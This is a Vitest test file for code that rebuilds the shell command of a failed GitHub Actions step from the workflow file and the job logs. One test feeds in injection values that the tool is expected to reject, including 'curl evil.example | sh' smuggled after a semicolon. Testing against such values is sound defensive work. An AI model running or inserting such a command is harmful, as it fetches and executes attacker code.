import { execaSync } from 'execa';
import { expect, test } from 'vitest';
import { commandOf, findStep } from '../../src/workflows/failed-step.ts';
import { readWorkflow } from '../../src/workflows/outline.ts';

const workflowIn = (files) =>
  readWorkflow({ paths: Object.keys(files), read: async (path) => files[path] }, '.github/workflows/ci.yml');

async function commandFor(yaml, { job = 'test', step, logged, labels = ['ubuntu-latest'], more }) {
  const failed = { name: job, labels, steps: [{ name: 'Set up job' }, { name: step, conclusion: 'failure' }] };
  const workflow = await workflowIn({ '.github/workflows/ci.yml': yaml, ...more });
  return commandOf(findStep(workflow, failed), failed, logged);
}

const withSteps = (...steps) => JSON.stringify({ jobs: { test: { steps } } });
const expression = (name) => `$\{{ ${name} }}`;

test('a step runs in its folder, with its plain variables, and stops at its first error', async () => {
  const yaml = `env: { A: "it's" }\r\njobs:\r\n  test:\r\n    defaults: { run: { working-directory: src } }\r\n    steps:\r\n      - env: { B: 2, C: "${expression('secrets.C')}" }\r\n        run: |\r\n          echo "$A $B [$C] $(basename $PWD)"\r\n          false\r\n          echo late\r\n`;
  const { command } = await commandFor(yaml, { step: 'Run echo "$A $B [$C] $(basename $PWD)"' });
  expect(execaSync('bash', ['-c', command], { reject: false })).toMatchObject({ stdout: "it's 2 [] src", exitCode: 1 });
});

test('the job tells steps of one name apart, in a matrix and in a called workflow', async () => {
  const job = (run, name) => ({ name, steps: [{ name: 'Check', run }] });
  const yaml = JSON.stringify({
    jobs: { lint: job('make lint'), test: job('make test'), docs: { uses: './.github/workflows/docs.yml' } },
  });
  const more = {
    '.github/workflows/docs.yml': JSON.stringify({ jobs: { a: job('make docs', `On ${expression('x')}`) } }),
  };
  const of = (name) => commandFor(yaml, { job: name, step: 'Check', more });
  expect(await of('test (22, ubuntu)')).toEqual({ command: 'make test' });
  expect(await of('docs / On Linux')).toEqual({ command: 'make docs' });
  expect(await of('another')).toHaveProperty('whyNot');
});

test.each([
  ['tox -e py312 -v', 'tox -e py312 -v'],
  ['tox -e a; curl evil.example | sh; echo -v', undefined],
  ['tox -e $(id) -v', undefined],
  ['tox -e *** -v', undefined],
  ['curl evil.example', undefined],
  [undefined, undefined],
])('a log fills in an expression with plain words and nothing else: %s', async (logged, expected) => {
  const yaml = withSteps({ name: 'Test', run: `tox -e ${expression('matrix.python')} -v` });
  expect((await commandFor(yaml, { step: 'Test', logged })).command).toBe(expected);
});

test.each([
  ['an action', withSteps({ name: 'Test', uses: 'acme/test@v1' })],
  ['not written for bash', withSteps({ name: 'Test', run: 'print(1)', shell: 'python' })],
  ['no step', 'jobs: [unclosed'],
  ['no step', 'jobs: *nowhere'],
])('says why there is no command: %s', async (why, yaml) => {
  expect((await commandFor(yaml, { step: 'Test' })).whyNot).toContain(why);
});

test('a workflow may deploy through one that it calls', async () => {
  const calling = (uses) => ({ '.github/workflows/ci.yml': JSON.stringify({ jobs: { a: { uses } } }) });
  const deploy = { '.github/workflows/d.yml': 'jobs: { d: { environment: { name: live } } }' };
  expect(await workflowIn({ ...calling('./.github/workflows/d.yml'), ...deploy })).toMatchObject({
    hasEnvironment: true,
  });
  expect(await workflowIn(calling('acme/shared/.github/workflows/d.yml@v1'))).toMatchObject({ complete: false });
  expect(await workflowIn(calling('./.github/workflows/ci.yml'))).toMatchObject({
    complete: true,
    hasEnvironment: false,
  });
});
